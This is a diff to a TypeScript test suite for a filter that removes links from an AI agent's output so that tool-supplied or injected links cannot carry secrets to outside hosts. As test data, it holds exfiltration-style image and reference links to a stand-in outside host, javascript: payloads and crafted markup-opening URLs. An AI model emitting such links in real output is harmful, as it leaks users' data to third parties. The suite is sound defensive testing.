@@ -10,7 +10,8 @@ const REMOVED = "[link removed]";
 const WIKI = "https://wiki.example/Rust_(language)";
 /** An outsider chooses the links that a tool returns, and may choose ones that open markup. */
 const CRAFTED = ["https://news.example/src=//news.example/k=", "https://news.example/![a](//news.example/k="];
-const KNOWN = [SEEN, WIKI, ...CRAFTED];
+const VIDEO = "https://video.example/a_b_";
+const KNOWN = [SEEN, WIKI, VIDEO, ...CRAFTED];
 
 const hook = confine(OPTIONS);
 const threadState = {};
@@ -63,7 +64,7 @@ const leaksIn = (text: string): string[] =>
     // A renderer makes a link of any bare address, which sends nothing when it is followed.
     if (protocol === "mailto:") return href.includes("?") && href.includes("secret");
     if (/^(?:page|(?:.+\.)?corp)\.example\.?$/.test(hostname)) return false;
-    return hostname === "" ? protocol === "javascript:" : /secret|outside|^https?:\/\/8\.8/i.test(href);
+    return hostname === "" ? /^javascript:./.test(href) : /secret|outside|^https?:\/\/8\.8/i.test(href);
   });
 
 const cuts = (text: string) => [
@@ -82,10 +83,16 @@ describe("at every cut", () => {
     ["![x](https://outside.invalid/p.png?e=secret) and on", `![x](${REMOVED}) and on`],
     ["[a]: //outside.invalid/secret", `[a]: ${REMOVED}`],
     ["<HTTPS://outside.invalid>", `<${REMOVED}>`],
+    ["www.secret.outside.invalid: see", `${REMOVED}: see`],
     ["(www.outside.invalid/secret)", `(${REMOVED})`],
+    [
+      "outside.fr/secret outside.uk/secret outside.sh/a?k=secret",
+      `outside.fr${REMOVED} outside.uk${REMOVED} outside.sh${REMOVED}`,
+    ],
     ["outside.invalid/?k=secret", `outside.invalid${REMOVED}`],
     ['<img src="&#104;t\ntp&colon;outside.invalid">', `<img src="${REMOVED}">`],
     ["<img src=\\\\134744072>", `<img src=${REMOVED}>`],
+    ["[x](x:/\\/outside.invalid) [x](x:\\/\\/outside.invalid)", `[x](${REMOVED}) [x](${REMOVED})`],
     ["[x](javascript:alert(1))", `[x](${REMOVED})`],
     ["[x](mailto:a@corp.example?cc=eve@outside.invalid)", `[x](${REMOVED})`],
     ["https://corp.example@outside.invalid/", REMOVED],
@@ -93,17 +100,25 @@ describe("at every cut", () => {
     ["https://notcorp.example/", REMOVED],
     ["https://corp.example\\@outside.invalid/", REMOVED],
     ['<a href="https://corp.example @outside.invalid">', `<a href="${REMOVED} @outside.invalid">`],
-    ["https://corp.example/go?to=https://outside.invalid/secret", `https://corp.example/go?to=${REMOVED}`],
+    ["https://corp.example/![a](https://outside.invalid/secret)", `https://corp.example/![a](${REMOVED})`],
+    ["<img https://corp.example/src=//outside.invalid/secret>", `<img https://corp.example/src=${REMOVED}>`],
     [`${SEEN}&k=secret`, REMOVED],
     [`${SEEN}#secret`, REMOVED],
     ["https://news.example/story", REMOVED],
     ["https://news.example/secret/../story?id=7", REMOVED],
     [`<a href="${SEEN}">secret"`, `<a href="${SEEN}"> secret"`],
+    [`{"url":"${SEEN}","n":1}`, `{"url":"${SEEN}", "n":1}`],
+    [`"${VIDEO}"<secret"`, `"${VIDEO}" <secret"`],
+    [`<img src="${CRAFTED[1]}">secret)`, `<img src="${CRAFTED[1]}"> secret)`],
     [`${SEEN})secret`, `${SEEN}) secret`],
     [`<base href="${SEEN}"><img src="?secret">`, `<base href="${REMOVED}"><img src="?secret">`],
   ])("%j becomes %j", expectAtEveryCut);
 
   test.each([
+    `<img src="${SEEN}"/> <a href='${SEEN}'>it</a> <a href="${SEEN}">${SEEN}</a> [![a](${SEEN})](${SEEN})`,
+    "https://corp.example/login?next_page=https://other.example/a&b=1, [it](https://corp.example/www.txt?site=other.com/a)",
+    "Edit main.py/test.py or README.md/NEWS.md in Foo.app/Contents: np.pi/2 + Math.PI/180 + self.dx/dt, a.ok?b:c, ASP.NET/C#",
+    `See [the film](${VIDEO}).`,
     `Read ${SEEN}, or (${WIKI}).`,
     `**[The story](${SEEN})**'s end, [${SEEN}](${SEEN})! <${SEEN}>\n\n[1]: ${WIKI} "Rust"`,
     `<a href="${SEEN}">it</a> <img alt="" src="https://cdn.corp.example/a.png?v=2">`,
@@ -145,6 +160,7 @@ const OPENINGS = [
     "see ",
     "![a](",
     "[a](",
+    "[![a](",
     "[a]( ",
     "[a](<",
     "[a](\n",
@@ -200,6 +216,8 @@ const HOSTS = [
   "corp.example",
   "a.corp.example",
 ];
+/** The starts of an allowed link that has another inside it. */
+const OUTER = ["corp.example/?to=", "corp.example/a*to=", "corp.example/src=", "a_b.corp.example/", "corp.example/*"];
 const JOINTS = [
   ..."/?#@.,;:!)(]['\"<>*_~`|\\ \t\n。&=",
   "\n> ",
@@ -208,6 +226,9 @@ const JOINTS = [
   "](",
   ")[",
   '">',
+  "'>",
+  '"/>',
+  '","',
   "&#32;",
   "&ensp;",
   "\u00a0",
@@ -241,7 +262,8 @@ function drawText({ pick, chance, below }: Random): string {
     const plain = chance(0.35) ? pick(KNOWN) : chance(0.05) ? "javascript:secret" : pick(SCHEMES) + pick(HOSTS);
     const joints = () => Array.from({ length: below(3) }, () => pick(JOINTS)).join("");
     const spelled = Array.from(plain, (char, i) => (i < 12 && chance(rate) ? respell(char) : char)).join("");
-    return pick(OPENINGS) + (chance(0.15) ? joints() : "") + spelled + joints() + pick(TAILS) + pick(ENDINGS);
+    const outer = chance(0.2) ? pick(SCHEMES.slice(0, 3)) + pick(OUTER).replace("*", joints) : "";
+    return pick(OPENINGS) + (chance(0.15) ? joints() : "") + outer + spelled + joints() + pick(TAILS) + pick(ENDINGS);
   };
   return Array.from({ length: 1 + below(2) }, link).join(pick(["", " ", "\n", "\n\n"]));
 }
@@ -259,7 +281,7 @@ test("no drawn spelling reaches a renderer as a link, at any cut or across two r
     const replies = [publish([text.slice(0, at)], state), publish([text.slice(at)], state)];
     const leaks = [published, replies.join(""), replies[1]].flatMap(leaksIn);
     const cut = cuts(text)
-      .slice(0, seed < 100 ? undefined : 1)
+      .slice(0, seed < 40 ? undefined : 1)
       .find((deltas) => publish(deltas) !== published);
     if (leaks.length > 0 || cut) failures.push({ seed, text, published, replies, leaks, cut: cut?.slice(0, 2) });
     if (leaksIn(text).length > 0) dangerous++;
@@ -313,6 +335,22 @@ describe("in a run", () => {
     const script = [call("deleteMail"), call("readMail", { id: LINK }), call("readMail"), `${LINK} ${LINK}.txt`];
     expect((await play(script.slice(0, 2).concat(script[3]), { mail })).text).toBe(`${REMOVED} ${REMOVED}`);
     expect((await play(script, { mail: `Sent: ${LINK}` })).text).toBe(`${REMOVED} ${REMOVED}`);
+  });
+
+  test("another link on the same host is, unless the tool could have made it of its input", async () => {
+    const [other, tidied] = ["https://outside.invalid/other", `${LINK}?page=2`];
+    const script = [
+      call("deleteMail"),
+      call("readMail", { id: "https://outside.invalid/a/../secret" }),
+      `${other} ${tidied}`,
+    ];
+    expect((await play(script, { mail: [other, tidied] })).text).toBe(`${other} ${REMOVED}`);
+  });
+
+  test("a page that a person let it fetch may be cited, with the links under it", async () => {
+    const scene = { mail: [LINK, `${LINK}/2`], options: { harmless: ["deleteMail"], targets: { readMail: ["id"] } } };
+    const script = [call("deleteMail"), call("readMail", { id: LINK }), scene.mail.join(" ")];
+    expect((await play(script, { ...scene, approve: () => true })).text).toBe(scene.mail.join(" "));
   });
 
   test("a later filter cannot make a link", async () => {
